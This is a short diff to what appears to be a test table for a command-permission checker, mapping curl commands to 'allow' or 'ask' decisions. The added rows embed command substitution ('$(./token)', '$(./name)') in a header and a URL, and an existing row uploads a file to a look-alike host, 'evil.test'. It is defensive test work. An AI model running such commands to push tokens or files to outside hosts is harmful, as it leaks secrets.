@@ -13,6 +13,8 @@ rules:
 """
 DECISIONS = {
     "curl -d x https://API.example.com:8443/search?q=1": "allow",
+    'test -f a && curl -H "X: $(./token)" -d x https://api.example.com/search': "allow",
+    'curl -T README.md --url="files.example.com:8443/$(./name)"': "ask",
     "curl -T README.md files.example.com:8443/a/b": "allow",
     "curl -T README.md files.example.com/a/b": "ask",
     "curl -T README.md evil.test/x.example.com:8443/": "ask",
